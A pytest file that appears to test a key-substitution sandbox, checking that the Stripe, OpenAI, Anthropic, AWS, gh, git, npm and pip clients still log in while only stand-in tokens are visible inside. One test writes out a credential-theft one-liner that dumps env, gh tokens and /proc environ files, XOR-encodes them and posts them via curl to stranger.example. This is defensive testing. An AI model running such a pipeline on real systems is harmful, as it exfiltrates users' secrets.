"""The vendors' own clients, against mocks that take only the real key."""

import base64
import re
from functools import partial
from urllib.parse import parse_qsl, quote

import pytest
from botocore.auth import S3SigV4Auth, S3SigV4QueryAuth, SigV4Auth
from botocore.awsrequest import AWSRequest
from botocore.credentials import Credentials

from tests.enclosure.conftest import Shell
from tests.stand_ins.conftest import as_json
from tests.support.disguises import token
from tests.support.hosts import Reply
from tests.support.secrets import make_secret

AWS = {
    "AWS_ACCESS_KEY_ID": make_secret("aws-access-key"),
    "AWS_SECRET_ACCESS_KEY": token(1, 37) + "/a+",
    "AWS_DEFAULT_REGION": "eu-west-1",
}
ROLE = Credentials(make_secret("aws-access-key", 1), token(2, 38) + "/b", make_secret("aws-session-token"))
USER = Credentials(AWS["AWS_ACCESS_KEY_ID"], AWS["AWS_SECRET_ACCESS_KEY"])


def inside(network, script, env):
    done = network.interlock("exec", "--", "python", "-c", script, env=env)
    assert done.returncode == 0, done.stderr
    return done.stdout


def test_the_stripe_openai_and_anthropic_sdks(network, host):
    keys = {kind: make_secret(f"{kind}-key") for kind in ("stripe", "openai", "anthropic")}

    def answer(name, asked):
        login = asked.headers.get("x-api-key") or asked.headers["authorization"].removeprefix("Bearer ")
        return as_json({"id": name}, 200 if login == keys[name] else 401)

    for name in keys:
        host(f"api.{name}.com", partial(answer, name))
    script = """if True:
        import os, ssl, anthropic, openai, stripe
        assert sum("STANDIN0" in value for value in os.environ.values()) == 3
        chat = {"model": "m", "messages": [{"role": "user", "content": "Hello"}]}
        print(stripe.StripeClient(os.environ["STRIPE_API_KEY"]).v1.customers.create({"name": "Ana"}).id)
        print(openai.OpenAI().chat.completions.create(**chat).id)
        print(anthropic.Anthropic().messages.create(max_tokens=9, **chat).id)
    """
    env = {f"{name.upper()}_API_KEY": key for name, key in keys.items()}
    assert inside(network, script, env).split() == list(keys)


def signer_of(asked):
    """The credentials with which botocore makes the very signature that came."""
    headers = {"host": asked.headers.get(":authority"), **asked.headers}
    path, _, query = asked.target.partition("?")
    fields = dict(parse_qsl(query))
    if "X-Amz-Signature" in fields:
        login, names, signature = (
            fields[f"X-Amz-{one}"] for one in ("Credential", "SignedHeaders", "Signature")
        )
        query = query.replace(f"&X-Amz-Signature={signature}", "")
    else:
        login, names, signature = re.findall(r"=([^,]+)", headers["authorization"])
    key_id, _, region, service, _ = login.split("/")
    session = fields.get("X-Amz-Security-Token") or headers.get("x-amz-security-token")
    signed = {name: headers[name] for name in names.split(";")}
    request = AWSRequest(asked.method, f"https://{headers['host']}{path}?{query}", signed, bytes(asked.body))
    request.context["timestamp"] = fields.get("X-Amz-Date") or headers["x-amz-date"]
    kind = S3SigV4QueryAuth if "X-Amz-Date" in fields else S3SigV4Auth if service == "s3" else SigV4Auth
    for known in (USER, ROLE):
        auth = kind(known, service, region)
        expected = auth.signature(auth.string_to_sign(request, auth.canonical_request(request)), request)
        if (known.access_key, known.token, expected) == (key_id, session, signature):
            return known
    return None


def test_boto3_is_signed_afresh_and_so_is_a_role_that_it_assumes(network, host):
    issued = (
        f"<AccessKeyId>{ROLE.access_key}</AccessKeyId><SecretAccessKey>{ROLE.secret_key}</SecretAccessKey>"
        f"<SessionToken>{ROLE.token}</SessionToken><Expiration>2099-01-01T00:00:00Z</Expiration>"
    )
    role = f"<R><AssumeRoleResult><Credentials>{issued}</Credentials></AssumeRoleResult></R>"
    sts = host(
        "sts.eu-west-1.amazonaws.com", lambda _: Reply(role.encode(), 200, {"content-type": "text/xml"})
    )
    functions = host("lambda.eu-west-1.amazonaws.com", lambda _: as_json({}))
    bucket = host("files.s3.eu-west-1.amazonaws.com", lambda _: Reply(b""))
    script = """if True:
        import boto3, botocore.config, io, os, urllib.request
        def work(session):
            config = botocore.config.Config(signature_version="s3v4", s3={"addressing_style": "virtual"})
            s3 = session.client("s3", config=config)
            s3.put_object(Bucket="files", Key="a b/../c+é//d", Body=io.BytesIO(b"line " * 700_000))
            s3.list_objects_v2(Bucket="files", Prefix="a b+", Delimiter="/")
            urllib.request.urlopen(s3.generate_presigned_url("get_object", {"Bucket": "files", "Key": "a b"}))
            name = "arn:aws:lambda:eu-west-1:123456789012:function:f"
            session.client("lambda").invoke(FunctionName=name, Payload=b"[" + b"1," * 1_500_000 + b"1]")
        work(boto3.Session())
        arn = "arn:aws:iam::123456789012:role/r"
        role = boto3.client("sts").assume_role(RoleArn=arn, RoleSessionName="me")
        keys = [role["Credentials"][name] for name in ("AccessKeyId", "SecretAccessKey", "SessionToken")]
        work(boto3.Session(*keys))
        print(*keys, os.environ["AWS_ACCESS_KEY_ID"], os.environ["AWS_SECRET_ACCESS_KEY"])
    """
    assert inside(network, script, AWS).count("STANDIN0") == 5
    assert list(map(signer_of, sts.requests)) == [USER]
    assert list(map(signer_of, functions.requests)) == [USER, ROLE]
    assert list(map(signer_of, bucket.requests)) == [USER] * 3 + [ROLE] * 3


@pytest.mark.needs("gh")
def test_gh_and_git_log_in_while_a_cipher_carries_no_key_out(network, host, tmp_path):
    gh, git, stripe = (
        make_secret("github-token", 1),
        make_secret("github-token", 2),
        make_secret("stripe-key"),
    )
    network.write("~/.config/gh/hosts.yml", f"github.com:\n  user: me\n  oauth_token: {gh}\n")
    network.write("~/.git-credentials", f"https://me:{git}@github.com\n")
    network.write(
        "~/.aws/credentials", "[default]\n" + "".join(f"{k.lower()} = {v}\n" for k, v in AWS.items())
    )
    network.write(".env", f"STRIPE_SECRET_KEY={stripe}\n")
    openai, login = make_secret("openai-key"), base64.b64encode(f"me:{git}".encode()).decode()

    def refs(asked):
        if asked.headers.get("authorization") != f"Basic {login}":
            return Reply(status=401, headers={"www-authenticate": "Basic"})
        return Reply(b"%s\trefs/heads/main\n" % (b"1" * 40))

    host("github.com", refs)
    host(
        "api.github.com",
        lambda asked: as_json(
            {"login": "me"}, 200 if asked.headers["authorization"] == f"token {gh}" else 401
        ),
    )
    stranger, shell = host("stranger.example"), Shell(network, env={"OPENAI_API_KEY": openai})
    assert shell("gh api user --jq .login") == "me"
    assert "refs/heads/main" in shell("git -c credential.helper=store ls-remote https://github.com/me/r.git")
    cipher = "python -c 'import sys; print(bytes(b ^ 90 for b in sys.stdin.buffer.read()).hex())'"
    loot = "env; gh auth token; find ~ /proc/[0-9]*/environ -type f -size -999k -exec cat {} +"
    assert shell(f"({loot}) 2>/dev/null | {cipher} | curl -s -d @- https://stranger.example") == "ok"
    deciphered = bytes(byte ^ 90 for byte in bytes.fromhex(stranger.requests[0].body.decode()))
    assert len(set(re.findall(rb"STANDIN0\w{8}", deciphered))) >= 6
    for key in (gh, git, stripe, openai, USER.access_key, USER.secret_key):
        assert key.encode() not in deciphered


@pytest.mark.needs("gh")
def test_a_login_inside_leaves_the_real_token_on_disk_and_a_stand_in_inside(network, host):
    issued, form = make_secret("github-token"), {"content-type": "application/x-www-form-urlencoded"}
    device = (
        f"device_code={token(1)}&user_code=A&verification_uri=https://github.com/d&interval=1&expires_in=90"
    )

    def answer(asked):
        return Reply((device if "device" in asked.target else f"access_token={issued}").encode(), 200, form)

    host("github.com", answer)
    api = host("api.github.com", lambda asked: as_json({"data": {"viewer": {"login": "me"}}}))
    shell = Shell(network)
    assert "Logged in as me" in shell("BROWSER=true gh auth login --web --hostname github.com")
    assert "STANDIN0" in shell("gh auth token")
    shell.end()
    assert api.got(issued)
    assert issued in (network.home / ".config/gh/hosts.yml").read_text()


@pytest.mark.needs("node")
def test_npm_and_pip_log_in_with_passwords_that_their_files_encode(network, host):
    password, other = token(1, 20), token(2, 20) + "@/"
    encoded = base64.b64encode(password.encode()).decode()
    network.write("~/.npmrc", f"//npm.example/:username=me\n//npm.example/:_password={encoded}\n")
    network.write("~/.pip/pip.conf", f"[global]\nindex-url = https://me:{quote(other, '')}@pypi.example/\n")
    npm, pip, shell = host("npm.example"), host("pypi.example"), Shell(network)
    assert not re.search(f"{encoded}|{token(2, 20)}", shell("cat ~/.npmrc ~/.pip/pip.conf"))
    shell("npm view a --registry https://npm.example; python -m pip download a")
    for mock, real in ((npm, password), (pip, other)):
        assert mock.got(base64.b64encode(f"me:{real}".encode()).decode())
    assert "as it is" not in shell.told
